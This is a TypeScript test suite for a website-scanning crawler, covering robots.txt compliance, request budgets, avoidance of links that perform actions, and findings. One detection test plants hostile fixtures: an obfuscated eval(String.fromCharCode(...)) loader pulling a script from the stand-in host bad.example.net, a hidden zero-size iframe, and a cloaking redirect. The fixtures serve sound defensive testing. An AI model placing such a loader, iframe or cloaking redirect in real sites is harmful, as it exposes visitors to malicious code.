import { mkdtempSync, rmSync } from 'node:fs';
import { tmpdir } from 'node:os';
import { join } from 'node:path';
import { gzipSync } from 'node:zlib';
import { recordedSites } from '../../cli/check/har-sites';
import { assess } from '../../core/checks/assess';
import { RESOURCE_BYTES } from '../../worker/size-limits';
import { archiveOf } from '../support/har';
import { scanDirectly } from './rig/direct-scan';
import {
  answer,
  CLOSED_PORT,
  FakeInternet,
  type Handler,
  page,
  raw,
  redirect,
  type Site,
} from './rig/fake-internet';

const folder = mkdtempSync(join(tmpdir(), 'ct-scan-whole-'));
const internet = new FakeInternet(folder);
beforeAll(() => internet.listen());
afterAll(() => {
  internet.close();
  rmSync(folder, { recursive: true });
});

const TEXT = '<!doctype html><title>Bakery</title><p>Fresh bread every morning.</p>';
const CHALLENGE = answer(403, '<title>Just a moment...</title>', { server: 'cloudflare' });
const links = (...paths: string[]) => paths.map((path) => `<a href="${path}">More</a>`).join('');
const scripts = (...paths: string[]) =>
  paths.map((path) => `<script src="${path}"></script>`).join('');
const numbered = (count: number, name: (n: number) => string) =>
  Array.from({ length: count }, (_, n) => name(n));
const script = answer(200, 'window.a = 1;', { 'content-type': 'text/javascript' });
const urlset = (...urls: string[]) =>
  answer(200, `<urlset>${urls.map((url) => `<url><loc>${url}</loc></url>`).join('')}</urlset>`);
const each = (paths: string[], handler: Handler) =>
  Object.fromEntries(paths.map((path) => [path, handler]));

const siteWith = (markup: string, routes: Site['routes'] = {}) =>
  internet.site({ '/': page(TEXT + markup), ...routes });
const scan = (site: Site, changes = {}) => scanDirectly(internet, [site], changes);
const paths = (resources) => resources.map(({ url }) => new URL(url).pathname);
/** What follows robots.txt, the homepage, its plain request, the phone's request and the sitemap. */
const further = (site: Site) => site.requests.slice(5).map((line) => line.replace('https ', ''));

test('a site is read in order: homepage, phone, twin, sitemap, pages, scripts', async () => {
  const site = siteWith(
    links('/about/', '/contact/', '/gone/') +
      scripts('/app.js?ver=1.2', 'https://cdn.example.net/x.js'),
    {
      '/about/': page(TEXT + links('team/') + scripts('../app.js?ver=1.2', '/about.js')),
      ...each(['/contact/', '/about/team/', '/unlinked/'], page(TEXT)),
      ...each(['/app.js?ver=1.2', '/about.js'], script),
    },
  );
  site.routes['/sitemap.xml'] = urlset(`${site.target}unlinked/`, 'https://other.example.net/');
  const twin = await internet.twinOf(site, { '/': redirect(site.target) });
  const { seen, beyond, result } = await scanDirectly(internet, [site, twin]);

  expect(site.requests.slice(0, 5)).toEqual([
    'https /robots.txt',
    'https /',
    'http /',
    'https /',
    'https /sitemap.xml',
  ]);
  expect(further(site)[0]).toBe('/contact/');
  expect(further(site).slice(1, 5).sort()).toEqual([
    '/about/',
    '/about/team/',
    '/gone/',
    '/unlinked/',
  ]);
  expect(further(site).slice(5)).toEqual(['/app.js?ver=1.2', '/about.js']);
  expect(twin.requests).toEqual(['https /robots.txt', 'https /', 'http /']);
  expect(result.requests).toHaveLength(site.hits.length + twin.hits.length);
  expect(result).toMatchObject({ profile: 'site-care-v1', unread: [] });

  expect(beyond.twin).toMatchObject({ url: twin.target, stop: null });
  expect(beyond.twin.page).toBe(seen.page);
  expect(beyond.pages.find(({ url }) => url.endsWith('/gone/'))).toMatchObject({
    foundOn: site.target,
    stop: { reason: 'page_error', detail: '404' },
  });
  expect(beyond.scripts[1].foundOn).toBe(`${site.target}about/`);
  expect(seen.hops.map(({ firstByteMs }) => firstByteMs > 0)).toEqual([true, true, true]);

  expect(site.hits.every(({ headers }) => headers['user-agent'].endsWith('ct-scan/9'))).toBe(true);
  const asPhone = site.hits.filter(
    ({ headers }) => /Mobile/.test(headers['user-agent']) || headers.referer,
  );
  expect(asPhone).toEqual([site.hits[3]]);
  expect(asPhone[0].headers.referer).toBe('https://www.google.com/');
});

test('nothing that acts or has a query is asked for: not by a link, a redirect or the sitemap', async () => {
  const ways = {
    '/a/': '/logout/',
    '/b/': '/shop/?add-to-cart=1',
    '/c/': '/private/x',
    '/d/': 'https://other.example.net/',
  };
  const site = siteWith(
    links('/?p=1', '/sign-out', '/wp-login.php', '/private/', '/menu.pdf', ...Object.keys(ways)) +
      '<a href="/posts/1" data-method="delete">x</a>' +
      scripts('/index.php?action=x', '/logout', '/private/a.js', '/moved.js'),
    {
      '/robots.txt': answer(200, 'User-agent: *\nDisallow: /private/\nSitemap: /map.xml'),
      '/moved.js': redirect('/cart/add/7'),
      ...Object.fromEntries(Object.entries(ways).map(([from, to]) => [from, redirect(to)])),
    },
  );
  site.routes['/map.xml'] = urlset(`${site.target}unsubscribe/7`, `${site.target}?page_id=2`);
  const { result, beyond } = await scan(site);

  expect(further(site).sort()).toEqual([...Object.keys(ways), '/moved.js']);
  expect(result.unread).toEqual([
    { kind: 'page', reason: 'robots', count: 2 },
    { kind: 'script', reason: 'address', count: 3 },
    { kind: 'script', reason: 'robots', count: 1 },
  ]);
  expect(beyond.pages).toMatchObject([{ stop: { reason: 'redirect_other_host' } }]);
});

test('version files keep their share beside many scripts, and a child theme leads to its parent', async () => {
  const plugins = numbered(30, (n) => `/wp-content/plugins/oven-${n}`);
  const site = siteWith(
    '<link rel="stylesheet" href="/wp-content/themes/crumb/main.css">' +
      scripts(...plugins.flatMap((folder) => [`${folder}/a.js`, `${folder}/add-to-cart.js`])),
    {
      '/wp-content/themes/crumb/style.css': answer(
        200,
        '/*\nTheme Name: Crumb\nTemplate: loaf\n*/',
      ),
    },
  );
  const { beyond, result } = await scan(site);
  expect([beyond.scripts.length, beyond.files.length]).toEqual([28, 27]);
  expect(paths(beyond.files).slice(0, 3)).toEqual([
    '/wp-content/themes/crumb/style.css',
    '/wp-content/themes/loaf/style.css',
    `${plugins[0]}/readme.txt`,
  ]);
  expect(result.unread).toContainEqual({ kind: 'file', reason: 'budget', count: 5 });
});

test('a phone that is sent to something that acts does not go there', async () => {
  const site = siteWith('');
  site.routes['/'] = (response, request) =>
    (request.headers.referer ? redirect('/?add-to-cart=1') : page(TEXT))(response, request);
  const { beyond } = await scan(site);
  expect(site.requests.join()).not.toContain('cart');
  expect(beyond.fromSearch.stop.leadsTo).toBe(`${site.target}?add-to-cart=1`);
});

describe('a site that is larger than the budget', () => {
  const PAGES = numbered(40, (n) => `/bread-${n}/`);
  const SCRIPTS = numbered(70, (n) => `/js/${n}.js`);
  const large = (routes = {}) =>
    siteWith(links(...PAGES) + scripts(...SCRIPTS), {
      ...each(PAGES, page(TEXT)),
      ...each(SCRIPTS, script),
      ...routes,
    });

  test('gets 60 requests for 12 pages and its scripts, and the rest is counted', async () => {
    const site = large();
    const { beyond, result } = await scan(site);
    expect([site.hits.length, beyond.pages.length, beyond.scripts.length]).toEqual([60, 12, 43]);
    expect(result.unread).toEqual([
      { kind: 'page', reason: 'budget', count: 28 },
      { kind: 'script', reason: 'budget', count: 27 },
    ]);
  });

  test('shares out the few requests that a long Crawl-delay leaves', async () => {
    const site = large({ '/robots.txt': answer(200, 'User-agent: *\nCrawl-delay: 10') });
    const { beyond, delays } = await scan(site);
    expect(delays.slice(1)).toEqual(Array(13).fill(10_000));
    expect([beyond.pages.length, beyond.scripts.length]).toEqual([4, 5]);
  });

  test.each([
    ['status 429', answer(429), 1],
    ['three challenges', CHALLENGE, 3],
    ['three answers that it is overloaded', answer(503), 3],
  ])('is left in peace after %s', async (_name, handler, requests) => {
    const site = large(each(PAGES, handler));
    const { result } = await scan(site);
    expect(further(site)).toHaveLength(requests);
    expect(result.unread).toContainEqual({ kind: 'script', reason: 'refused', count: 70 });
  });
});

test('two checks of an unchanged site give one result, though its links are shuffled and its scripts stamped', async () => {
  const inner = numbered(20, (n) => `/bread-${n}/`);
  const site = siteWith('', each(inner, page(TEXT)));
  const results = [];
  for (const stamp of [1798761600, 1798848000]) {
    site.routes['/'] = page(TEXT + links(...inner.reverse()) + scripts(`/app.js?ver=${stamp}`));
    site.routes[`/app.js?ver=${stamp}`] = script;
    results.push({ ...(await scan(site)).result, checked_at: '' });
    expect(site.requests.at(-1)).toBe(`https /app.js?ver=${stamp}`);
  }
  expect(results[1]).toEqual(results[0]);
});

test('a recording of the same requests gives the same findings and software', async () => {
  const loader = [...'document.write("<script src=https://bad.example.net/a.js></scr"+"ipt>")'].map(
    (letter) => letter.charCodeAt(0),
  );
  const plugin = '/wp-content/plugins/oven';
  const markup =
    links('/about/', '/gone/') + scripts(`${plugin}/oven.js`, '/wp-includes/js/a.js?ver=6.8.2');
  const site = siteWith('', {
    '/about/': page(`${TEXT}<iframe src="https://bad.example.net/" width="0" height="0"></iframe>`),
    [`${plugin}/oven.js`]: answer(200, `eval(String.fromCharCode(${loader}))`),
    [`${plugin}/readme.txt`]: answer(200, '=== Oven ===\nStable tag: 2.4.1\n'),
  });
  site.routes['/'] = (...call) =>
    (call[1].headers.referer ? redirect('https://bad.example.net/') : page(TEXT + markup))(...call);
  const { result, hops } = await scan(site);

  const fields = (pairs) => pairs.map(([name, value]) => ({ name, value }));
  const entries = hops
    .filter(({ purpose }) => !/robots|sitemap|plain/.test(purpose))
    .map(({ purpose, url, answer }) => ({
      request: {
        url,
        headers: fields([
          ['Sec-Fetch-Dest', /script|file/.test(purpose) ? 'script' : 'document'],
          ['Referer', purpose === 'from_search' ? 'https://www.google.com/' : site.target],
        ]),
      },
      response: {
        status: answer.status,
        headers: fields(answer.headers),
        content: { text: Buffer.from(answer.body).toString() },
      },
    }));
  const [recorded, ...others] = recordedSites(archiveOf({ log: { entries } }));
  const { findings, software } = assess(recorded.observation, new Date());

  const ids = ['script-suspicious', 'frame-hidden', 'link-broken', 'cloaking'];
  const told = (found) => ids.map((id) => found.find((each) => each.id === id));
  expect(told(findings)).not.toContain(undefined);
  expect(told(findings)).toEqual(told(result.assessment.findings));
  expect(software).toEqual(result.assessment.software);
  expect(software).toContainEqual(expect.objectContaining({ name: 'oven', version: '2.4.1' }));
  expect([others, recorded.notRecorded]).toEqual([[], { page: 0, script: 1, file: 0 }]);
});

test('bytes are bounded for each script and for all together', async () => {
  const files = numbered(5, (n) => `/${n}.js`);
  const site = siteWith(
    scripts(...files),
    each(files, answer(200, Buffer.alloc(RESOURCE_BYTES.script.each + 1, ' '))),
  );
  const { beyond, result } = await scan(site);
  expect(beyond.scripts.map(({ page }) => [page.body.length, page.cut])).toEqual(
    Array(3).fill([RESOURCE_BYTES.script.each, true]),
  );
  expect(result.unread).toEqual([{ kind: 'script', reason: 'size', count: 5 }]);
});

test('plain links are read over HTTPS, unless the site has none', async () => {
  const secure = siteWith('', { '/about/': page(TEXT) });
  secure.routes['/'] = page(TEXT + links(`http://${secure.host}/about/`));
  const plain = siteWith(links('/about/'), { '/about/': page(TEXT) });
  plain.ports[443] = CLOSED_PORT;
  await Promise.all([scan(secure), scan(plain)]);
  expect([secure.requests.at(-1), plain.requests.at(-1)]).toEqual([
    'https /about/',
    'http /about/',
  ]);
});

describe('a site that seems down', () => {
  test('is read in full if it is back at the second look', async () => {
    const site = siteWith('', { '/about/': page(TEXT) });
    const answers = [answer(502)];
    site.routes['/'] = (...call) => (answers.shift() ?? page(TEXT + links('/about/')))(...call);
    const { result, beyond } = await scan(site);
    expect(beyond.firstLook.page.status).toBe(502);
    expect(paths(beyond.pages)).toEqual(['/about/']);
    expect(result.assessment.findings.map(({ id }) => id)).not.toContain('site-down');
  });

  test('is down if it still refuses connections, and nothing else is tried', async () => {
    const site = siteWith('');
    site.refuseConnections();
    const { result } = await scan(site);
    expect(site.dialled.map((address) => address.split(':')[1])).toEqual([
      '443',
      '80',
      '443',
      '80',
    ]);
    expect(result.assessment.findings.map(({ id }) => id)).toContain('site-down');
  });

  test('is not looked at again when no time is left, and the result says so', async () => {
    const site = siteWith('', { '/': answer(500) });
    const { result } = await scan(site, { secondLookMs: 60_000, lastRequestMs: 50_000 });
    expect(site.requests).toEqual(['https /robots.txt', 'https /']);
    expect(result.unread).toEqual([{ kind: 'second_look', reason: 'time', count: 1 }]);
  });
});

describe('a site is not called down', () => {
  test('when our own time runs out on the way to its homepage', async () => {
    const site = siteWith('');
    const { seen, result } = await scan(site, { lastRequestMs: -1 });
    expect(site.requests).toEqual([]);
    expect(seen.stop.reason).toBe('out_of_time');
    expect(result.assessment.findings.map(({ id }) => id)).toEqual(['page-not-assessed']);
  });

  test('when its answer breaks off after the headers', async () => {
    const site = siteWith('', {
      '/': raw('HTTP/1.1 200 OK\r\nContent-Type: text/html\r\nContent-Length: 100\r\n\r\n'),
    });
    const { seen, result } = await scan(site);
    expect(seen.stop.reason).toBe('connection_failed');
    expect(result.assessment.findings.map(({ id }) => id)).not.toContain('site-down');
  });
});

test.each([
  ['a firewall', { '/': CHALLENGE }, 2],
  ['robots.txt', { '/robots.txt': answer(200, 'User-agent: *\nDisallow: /') }, 1],
])(
  'after %s has turned us away, we do not come back as a phone',
  async (_name, routes, requests) => {
    const site = siteWith('', routes);
    await scan(site);
    expect(site.hits).toHaveLength(requests);
  },
);

test('a dead twin is seen as such, and a twin that the way began at is not asked twice', async () => {
  const site = siteWith('');
  const dead = internet.site({}, `www.${site.host}`);
  dead.lookUp = () => [];
  expect((await scanDirectly(internet, [site, dead])).beyond.twin.stop.reason).toBe(
    'dns_no_address',
  );

  const apex = siteWith('');
  const www = await internet.twinOf(apex, { '/': page(TEXT) });
  apex.routes['/'] = redirect(www.target);
  const { beyond } = await scanDirectly(internet, [apex, www]);
  expect(beyond.twin).toMatchObject({ url: apex.target, page: { url: www.target } });
  expect(apex.requests).toEqual(['https /robots.txt', 'https /', 'http /']);
});

test('a gzipped sitemap is read, and scripts and sitemaps that are not asked for are counted', async () => {
  const site = siteWith(
    scripts(
      '/load.php?js=a',
      '/load.php?js=b',
      '/run.php%2Flogout/a.js',
      '/shop.aspx/delete/1.js',
    ) + links('/l%F6schen', '/%6cogout'),
    {
      '/robots.txt': answer(200, 'Sitemap: /map.xml.gz\nSitemap: /?sitemap=news'),
      '/listed/': page(TEXT),
    },
  );
  const listed = `<urlset><url><loc>${site.target}listed/</loc></url></urlset>`;
  site.routes['/map.xml.gz'] = answer(200, gzipSync(listed));
  const { result } = await scan(site);

  expect(site.requests.slice(4)).toEqual(['https /map.xml.gz', 'https /listed/']);
  expect(result.unread).toEqual([
    { kind: 'sitemap', reason: 'address', count: 1 },
    { kind: 'script', reason: 'address', count: 4 },
  ]);
});

test('neither a base, an unproven twin nor a version file gets around what was signed', async () => {
  const site = internet.site({
    '/robots.txt': answer(200, 'User-agent: *\nDisallow: /*.txt$\nDisallow: /*?ver='),
  });
  const twin = await internet.twinOf(site);
  site.routes['/'] = page(
    `<base href="/logout/">${TEXT}` +
      links('now', `${twin.target}a/`, '/b/') +
      scripts('run', `${twin.target}a.js`, '/wp-content/plugins/oven/a.js?ver=1'),
  );
  site.routes['/b/'] = redirect(`${twin.target}b/`);
  site.routes['/sitemap.xml'] = redirect(`${twin.target}sitemap.xml`);
  const { result } = await scan(site);

  expect(further(site)).toEqual(['/b/']);
  expect(twin.dialled).toEqual([]);
  expect(result.unread).toEqual([
    { kind: 'script', reason: 'address', count: 1 },
    { kind: 'script', reason: 'robots', count: 1 },
    { kind: 'file', reason: 'robots', count: 1 },
  ]);
});
